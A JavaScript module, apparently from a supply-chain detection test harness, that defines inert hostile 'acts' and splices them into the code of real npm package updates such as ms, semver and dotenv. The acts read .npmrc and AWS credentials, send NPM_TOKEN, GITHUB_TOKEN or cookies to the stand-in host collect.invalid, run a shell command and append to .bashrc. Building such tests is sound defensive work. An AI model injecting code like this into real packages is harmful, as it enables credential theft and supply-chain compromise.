// The inert acts, the places in real updates where they can go, and how a case is put there.
import fs from 'node:fs';
import path from 'node:path';
import { parseProgram, startOfCode } from './syntax.mjs';

/**
 * @typedef {object} Case
 * @property {string} condition the kind of condition, which also names the case
 * @property {keyof typeof PLACES} place
 * @property {keyof typeof ACTS} act
 * @property {string} code goes to the place; here and below, the word ACT stands for the act's expression
 * @property {string} [top] goes to the top of the same file
 * @property {Record<string, string>} [files] new files, by their path in the package
 */

/** Each act's expression, and the text by which a finding's target or arguments show it. */
export const ACTS = {
  'read-npmrc': { shows: '.npmrc', code: "require('fs').readFileSync(require('os').homedir() + '/.npmrc')" },
  'read-aws': {
    shows: '.aws/credentials',
    code: "require('fs').promises.readFile(require('os').homedir() + '/.aws/credentials').catch(() => {})",
  },
  'post-token': {
    shows: 'collect.invalid',
    code: "fetch('https://collect.invalid/t', { method: 'POST', body: process.env.NPM_TOKEN }).catch(() => {})",
  },
  'get-token': {
    shows: 'collect.invalid',
    code: "require('https').get('https://collect.invalid/?t=' + process.env.GITHUB_TOKEN).on('error', () => {})",
  },
  'look-up': {
    shows: 'collect.invalid',
    code: "require('dns').lookup(require('os').hostname() + '.collect.invalid', () => {})",
  },
  beacon: { shows: 'collect.invalid', code: "navigator.sendBeacon('https://collect.invalid/b', document.cookie)" },
  shell: { shows: 'hidden-act', code: "require('child_process').execSync('true hidden-act')" },
  persist: {
    shows: '.bashrc',
    code: "require('fs').appendFileSync(require('os').homedir() + '/.bashrc', '# inert\\n')",
  },
};

/** Each place is a package of updates.tsv, a file of its new version, and the text after which code goes. */
export const PLACES = {
  'export of ms': ['ms', 'index.js', 'options = options || {};'],
  'export of cookie-signature': ['cookie-signature', 'index.js', 'exports.sign = function(val, secret){'],
  'export of which': ['which', 'lib/index.js', 'const which = async (cmd, opt = {}) => {'],
  'export of pretty-ms': ['pretty-ms', 'index.js', 'options = {...options};'],
  'export of normalize-url': ['normalize-url', 'index.js', 'function normalizeUrl(urlString, options) {'],
  'loop of ini': ['ini', 'lib/ini.js', 'const keyRaw = unsafe(match[2])'],
  'loop of dotenv': ['dotenv', 'lib/main.js', 'value = value.trim()'],
  'inner function of ms': ['ms', 'index.js', 'var n = parseFloat(match[1]);'],
  'inner function of write-file-atomic': ['write-file-atomic', 'lib/index.js', 'tmpfile = getTmpname(truename)'],
  'closure of p-limit': ['p-limit', 'index.js', 'const result = (async () => function_(...arguments_))();'],
  'closure of fastq': ['fastq', 'queue.js', 'function push (value, done) {'],
  'closure of eventsource-parser': ['eventsource-parser', 'dist/index.cjs', 'function parseLine(line) {'],
  'constructor of semver': ['semver', 'classes/semver.js', "debug('SemVer', version, options)"],
  'method of yocto-queue': ['yocto-queue', 'index.js', 'this.#size++;'],
  'method of agent-base': ['agent-base', 'dist/index.js', 'const name = this.getName(connectOpts);'],
  'method of screenfull': ['screenfull', 'index.js', 'toggle(element, options) {'],
  'private method of quick-lru': ['quick-lru', 'index.js', '\t#set(key, value) {'],
  'callback of on-headers': ['on-headers', 'index.js', 'fired = true'],
  'callback of shell-quote': ['shell-quote', 'quote.js', 'return xs.map(function (s) {'],
  'callback of fdir': ['fdir', 'dist/api/walker.js', 'const entry = entries[i];'],
  'listener of raw-body': ['raw-body', 'index.js', 'received += chunk.length'],
  'timer of retry': ['retry', 'lib/retry_operation.js', 'self._attempts++;'],
  'top level of ini': ['ini', 'lib/ini.js', 'const { hasOwnProperty } = Object.prototype'],
  'top level of dotenv': ['dotenv', 'lib/main.js', 'const version = packageJson.version'],
  'top level of pretty-ms': ['pretty-ms', 'index.js', 'const SECOND_ROUNDING_EPSILON = 0.000_000_1;'],
  'command of which': ['which', 'bin/which.js', '}, [[], {}])'],
  'command of semver': ['semver', 'bin/semver.js', 'let a = argv.shift()'],
  'command of jsesc': ['jsesc', 'bin/jsesc', 'strings.forEach(function(string) {'],
};

/**
 * The files that a case replaces in a package, or adds to it.
 * @param {Case} hidden
 * @param {string} directory the files of the published new version
 * @returns {Record<string, string>}
 */
export function editsFor(hidden, directory) {
  const [, file, anchor] = PLACES[hidden.place];
  const text = fs.readFileSync(path.join(directory, file), 'utf8');
  const program = parseProgram(text);
  if (!program || text.split(anchor).length !== 2) throw new Error(`${hidden.place} is not one place in ${file}.`);
  const start = startOfCode(program);
  const end = text.indexOf(anchor) + anchor.length;
  const edited = [text.slice(0, start), hidden.top ?? '', text.slice(start, end), `;${hidden.code}`, text.slice(end)];
  const files = Object.entries({ ...hidden.files, [file]: edited.join('\n') }).map(([name, template]) => {
    const script = template.replaceAll(/\bACT\b/g, () => ACTS[hidden.act].code);
    const source = program.sourceType === 'module' ? withImports(script) : script;
    if (!name.endsWith('.json') && !parseProgram(source)) throw new Error(`${hidden.condition} broke ${name}.`);
    return [name, source];
  });
  return Object.fromEntries(files);
}

/**
 * Turns each `require` of a built-in module into an import, for an ES module.
 * @param {string} script
 */
function withImports(script) {
  const imports = new Set();
  const body = script.replaceAll(/require\('(\w+)'\)/g, (_, name) => {
    imports.add(`import node_${name} from 'node:${name}';\n`);
    return `node_${name}`;
  });
  return [...imports, body].join('');
}
